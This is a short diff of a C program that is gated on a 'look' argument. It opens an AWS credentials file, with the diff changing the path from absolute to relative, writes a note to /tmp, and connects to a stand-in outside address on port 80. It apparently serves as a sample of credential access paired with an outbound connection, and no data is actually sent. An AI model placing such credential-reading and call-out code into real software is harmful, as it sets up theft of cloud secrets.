@@ -10,7 +10,7 @@ int main(int count, char **arguments)
     if (strcmp(arguments[count - 1], "look"))
         return 0;
     struct sockaddr_in peer = {AF_INET, htons(80), {inet_addr("203.0.113.7")}};
-    fopen("/home/alex/.aws/credentials", "r");
+    fopen("../.aws/credentials", "r");
     fputs("a note", fopen("/tmp/note", "w"));
     fflush(NULL);
     connect(socket(AF_INET, SOCK_STREAM, 0), (void *)&peer, sizeof peer);
